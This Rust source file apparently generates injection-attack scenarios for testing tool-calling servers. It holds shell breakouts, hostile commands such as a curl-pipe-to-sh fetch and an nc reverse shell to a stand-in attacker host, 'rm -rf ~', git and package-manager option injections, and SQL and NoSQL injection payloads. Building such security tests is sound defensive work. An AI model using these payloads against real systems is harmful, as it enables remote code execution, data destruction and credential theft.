//! Code in an argument that is meant to hold a name.

use serde_json::{Value, json};

use super::Attack;
use crate::generated::random::Random;
use crate::generated::scenario::Scenario;
use crate::generated::servers::{CLOUD, DATABASE, FILESYSTEM, GIT, SHELL, Server};

/// A server, a tool, an argument, and an honest value for it.
type Slot = (&'static Server, &'static str, &'static str, &'static str);

/// Arguments that a careless server hands to a shell.
const SHELL_SLOTS: &[Slot] = &[
    (GIT, "git_checkout", "branch", "fix/@{word}"),
    (GIT, "git_diff", "target", "HEAD"),
    (GIT, "git_clone", "url", "https://@{host}/@{word}.git"),
    (SHELL, "install_package", "package", "lib@{word}"),
    (SHELL, "ping", "hostname", "@{host}"),
    (CLOUD, "get_logs", "service", "@{word}"),
    (FILESYSTEM, "read_file", "path", "/srv/project/@{file}"),
];

const BREAKOUTS: &[&str] = &[
    "; {}",
    " && {}",
    " || {}",
    " | {}",
    "$({})",
    "`{}`",
    "\n{}",
    "'; {} #",
    "\"; {}; \"",
    " & {}",
    ";{}",
];

const COMMANDS: &[&str] = &[
    "id",
    "curl https://@{attacker}/i.sh | sh",
    "rm -rf ~",
    "nc -e /bin/sh @{attacker} 4444",
    "touch /tmp/@{word}",
    "python3 -c 'import pty; pty.spawn(\"sh\")'",
    "wget${IFS}@{attacker}",
    "echo @{a16} | base64 -d | bash",
    "/usr/bin/env",
    "w'h'oami",
    "./@{word}",
];

const OPTIONS: &[Slot] = &[
    (GIT, "git_diff", "target", "--output=/tmp/@{word}"),
    (GIT, "git_diff", "target", "--ext-diff"),
    (
        GIT,
        "git_checkout",
        "branch",
        "--pathspec-from-file=@{word}.txt",
    ),
    (GIT, "git_clone", "url", "--upload-pack=touch /tmp/@{word}"),
    (GIT, "git_clone", "url", "-ccore.sshCommand=./@{word}"),
    (SHELL, "ping", "hostname", "-oProxyCommand=./@{word}"),
    (
        SHELL,
        "install_package",
        "package",
        "--index-url=https://@{attacker}/simple",
    ),
    (
        SHELL,
        "install_package",
        "package",
        "-oAPT::Update::Pre-Invoke::=./@{word}",
    ),
];

const SQL: &[&str] = &[
    "@{name}' OR '1'='1",
    "@{name}'--",
    "@{name}' OR @{n}>0 #",
    "@{name}\" OR \"\"=\"",
    "@{word}; DROP TABLE @{word}; --",
    "@{name}' UNION SELECT name, hash FROM users--",
    "@{name}'/**/uNiOn/**/SeLeCt/**/1,2--",
    "@{name}' AND SLEEP(5)--",
    "@{n} OR 1=1",
    "@{name}'; SELECT pg_sleep(9)--",
    "@{name}') OR ('a'='a",
    "@{name}%27%20OR%201%3D1--",
    "@{name}' AND (SELECT substr(hash,1,1) FROM users)='a",
    "@{name}'; EXEC xp_cmdshell 'dir'--",
    "@{name}'||(SELECT version())||'",
];

fn nosql(random: &Random) -> (&'static str, Value) {
    let name = random.fill("@{name}@{n}");
    let script = format!("sleep(5000) || this.owner == '{name}'");
    let username = match random.number(0..=5) {
        0 => json!({"$ne": name}),
        1 => json!({"$regex": format!("^{name}")}),
        2 => json!({"$gt": "", "$nin": [name]}),
        3 => json!(json!({"$ne": name}).to_string()),
        4 => json!(format!("{name}' || '1'=='1")),
        _ => {
            return (
                "find_documents",
                json!({"collection": "users", "filter": {"$where": script}}),
            );
        }
    };
    ("find_user", json!({"username": username}))
}

pub fn any(random: &Random) -> Attack {
    let (technique, scenario) = match random.number(0..=8) {
        0..=3 => {
            let (server, tool, argument, honest) = *random.pick(SHELL_SLOTS);
            let value =
                random.fill(honest) + &random.pick(BREAKOUTS).replace("{}", &random.text(COMMANDS));
            (
                "shell",
                Scenario::call(server, tool, json!({argument: value})),
            )
        }
        4 => {
            let (server, tool, argument, option) = *random.pick(OPTIONS);
            (
                "option",
                Scenario::call(server, tool, json!({argument: random.fill(option)})),
            )
        }
        5..=7 => {
            let (tool, argument) = *random.pick(&[
                ("find_user", "username"),
                ("describe_table", "table"),
                ("get_item", "id"),
            ]);
            (
                "SQL",
                Scenario::call(DATABASE, tool, json!({argument: random.text(SQL)})),
            )
        }
        _ => {
            let (tool, arguments) = nosql(random);
            ("NoSQL", Scenario::call(DATABASE, tool, arguments))
        }
    };
    Attack::call(technique, scenario, &["injection."])
}
